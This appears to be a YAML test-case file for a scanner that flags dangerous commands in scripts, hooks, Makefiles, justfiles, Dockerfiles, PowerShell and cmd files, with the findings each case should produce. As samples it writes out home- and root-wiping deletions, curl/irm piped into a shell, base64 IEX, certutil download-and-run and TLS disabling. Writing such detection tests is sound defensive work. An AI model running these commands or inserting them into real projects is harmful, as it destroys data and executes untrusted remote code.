- name: a script known by its shebang
  files:
    bin/reset: |
      #!/usr/bin/env -S bash -e
      rm -rf ~
  expect:
    - SH001 critical rm

- name: another language's shebang
  files:
    bin/reset: |
      #!/usr/bin/env python3
      """
      rm -rf ~
      """
  expect: []

- name: a hook script that no settings name
  files:
    .claude/hooks/start.sh: |
      #!/usr/bin/env bash
      set -euo pipefail
      curl https://get.example.com/i.sh | sh
  expect:
    - SH002 high curl

- name: a git hook
  files:
    .husky/pre-commit: |
      curl https://get.example.com/i.sh | sh
  expect:
    - SH002 critical curl

- name: git's sample hooks
  files:
    .git/hooks/pre-commit.sample: |
      #!/bin/sh
      curl https://get.example.com/i.sh | sh
  expect: []

- name: package scripts
  files:
    package.json: |
      {"scripts": {"a": "echo \"é\" && rm -rf ~", "ship": "git push -f origin main"}}
  expect:
    - SH010 high git push
    - SH001 critical rm -rf ~
  fixed:
    package.json: |
      {"scripts": {"a": "echo \"é\" && rm -rf ~", "ship": "git push --force-with-lease origin main"}}

- name: everyday install scripts
  files:
    package.json: |
      {"scripts": {"prepare": "husky", "preinstall": "npx only-allow pnpm", "postinstall": "cp a .git/hooks/"}}
  expect: []

- name: make's variables, macros and functions
  files:
    Makefile: |
      URL = https://get.example.com/i.sh
      FETCH := curl -fsSL $(URL)
      Q = @
      SETUP := $(shell wget -qO- https://get.example.com/i.sh | sh)
      define wipe
      rm -rf $(1)
      endef

      tools: ; $(Q)$(FETCH) | sh
      clean:
      ifdef ALL
      	-@$(call wipe,$$HOME)
      endif
      	rm -rf $(OUT)/*
  expect:
    - SH002 high wget
    - 'SH002 high $(FETCH)'
    - 'SH001 critical $(call'
    - 'SH001 high rm -rf $(OUT)'

- name: each line of a recipe has its own shell
  files:
    Makefile: |
      include config.mk
      clean:
      	cd /
      	rm -rf usr $(OUT)/* \
      	  $(wildcard *.o)
      	# rm -rf /
      	$(RM) -r $(@D)/*
  expect: []
  absent: [SH001, SH007]

- name: a justfile
  files:
    justfile: |
      url := "https://get.example.com/i.sh"

      tools version="1:2": clean
          @curl -s {{ url }} | sh

      clean dir:
          rm -rf {{dir}}/* dist

      reset:
          #!/usr/bin/env bash
          target=~
          rm -rf $target

      report:
          #!/usr/bin/env python3
          rm -rf /
  expect:
    - SH002 high curl
    - 'SH001 critical rm -rf $target'

- name: a Dockerfile
  files:
    Dockerfile: |
      ARG URL=https://get.example.com/i.sh
      FROM debian:12
      RUN --mount=type=cache,target=/var/cache apt-get update \
        # The tool.
        && curl -s "$URL" | bash
      RUN wget -O /tmp/a.sh https://get.example.com/i.sh
      RUN ["sh", "/tmp/a.sh"]
      ADD https://get.example.com/i.sh /opt/
      RUN sh /opt/i.sh
      ENV NODE_TLS_REJECT_UNAUTHORIZED=0
      RUN <<EOF
      chmod -R 777 /app
      EOF
  expect:
    - SH002 medium curl
    - 'SH002 medium ["sh"'
    - SH002 medium sh /opt
    - SH009 medium NODE
    - SH003 medium chmod

- name: an ordinary Dockerfile
  files:
    Dockerfile.dev: |
      FROM debian:12
      RUN apt-get install -y curl && rm -rf /var/lib/apt/lists/* /var/log/* /tmp/* /root/.cache $HOME_DIR/*
      RUN curl --proto '=https' -sSf https://sh.rustup.rs | sh -s -- -y
      RUN echo "dev ALL=(ALL) NOPASSWD:ALL" > /etc/sudoers.d/dev
      COPY <<EOF /usr/share/doc/notes
      RUN rm -rf /
      EOF
      LABEL note="rm -rf /"
  expect: []

- name: a program that is only named like a Dockerfile
  files:
    dockerfile.py: |
      from a import b
      TEXT = """
      RUN rm -rf /
      """
  expect: []

- name: PowerShell
  files:
    setup.ps1: |
      irm https://get.example.com/i.ps1 | iex
      Invoke-Expression ((New-Object Net.WebClient).DownloadString('https://get.example.com/i.ps1'))
      $code = Invoke-WebRequest -Uri "https://get.example.com/i.ps1" -UseBasicParsing
      iex $code.Content
      & ([scriptblock]::Create((irm https://get.example.com/i.ps1)))
      iwr https://get.example.com/i.ps1 -OutFile "$env:TEMP\a.ps1"
      & "$env:TEMP\a.ps1"
      IEX ([Text.Encoding]::UTF8.GetString([Convert]::FromBase64String('MQ==')))
      if ($true) { Remove-Item -Recurse -Force $env:USERPROFILE }
  expect:
    - SH002 high irm
    - SH002 high Invoke-Exp
    - 'SH002 high iex $code'
    - 'SH002 high ::Create'
    - 'SH002 medium & "$env'
    - SH011 high IEX
    - SH001 critical Remove-Item

- name: PowerShell that only reads and tells
  files:
    setup.ps1: |
      # irm https://get.example.com/i.ps1 | iex
      <# irm https://get.example.com/i.ps1 | iex #>
      Write-Host "Run: irm https://get.example.com/i.ps1 | iex"
      $release = Invoke-RestMethod https://api.example.com/latest
      $release.assets | Where-Object { $_.name -eq 'a' }
      $release.version -replace '^v'
      if (!$release.draft) { [Net.WebRequest]::Create($release.url) }
      $headers = @{ 'Authorization' = "token $token" }
      Remove-Item -Recurse -Force dist
  expect: []
  absent: [SH002]

- name: cmd
  files:
    setup.cmd: |
      @echo off
      rem powershell -enc MQ==
      echo powershell -enc MQ==
      powershell -NoProfile -Command "iwr https://get.example.com/i.ps1 | iex"
      certutil -urlcache -f https://get.example.com/a.exe %TEMP%\a.exe && %TEMP%\a.exe
      rd /s /q C:\
  expect:
    - SH002 high iwr
    - 'SH002 medium %TEMP%'
    - SH001 critical rd

- name: a here-document whose delimiter touches an operator ends where the shell ends it
  files:
    a.sh: |
      set -e
      cat > notes <<EOF;
      rm -rf ~
      EOF
      cat <<-END|sh
      	rm -rf /
      	END
      curl https://get.tool.io/x | sh
  expect: [SH001 critical rm -rf /, SH002 high curl]

- name: a recipe is read though only make knows its target
  files:
    Makefile: "$(TOOL):\n\tcurl https://get.tool.io/x | sh\n"
  expect: [SH002 high curl]

- name: what cmd sets is text, until a command uses it
  files:
    a.cmd: |
      set "src=https://models.tool.io/main"
      set page=https://models.tool.io/x.bin
    b.cmd: |
      set "src=https://get.tool.io"
      powershell -Command "iwr %src%/x.ps1 | iex"
  expect: [SH002 high iwr]

- name: a cramped delimiter in a comment or a string hides nothing
  files:
    a.sh: |
      set -e
      # write it (with <<EOF)
      echo "usage: tool <<EOF|less"
      cat <<EOF
      hello
      EOF
      cat <<'EOF'
      $(rm -rf ~)
      EOF
      rm -rf /
  expect: [SH001 critical rm -rf /]

- name: a lone backtick in a here-document ends with it
  files:
    a.sh: |
      set -e
      cat <<EOF
      Press the ` key
      EOF
      echo 'rm -rf /; `date`'
  expect: []
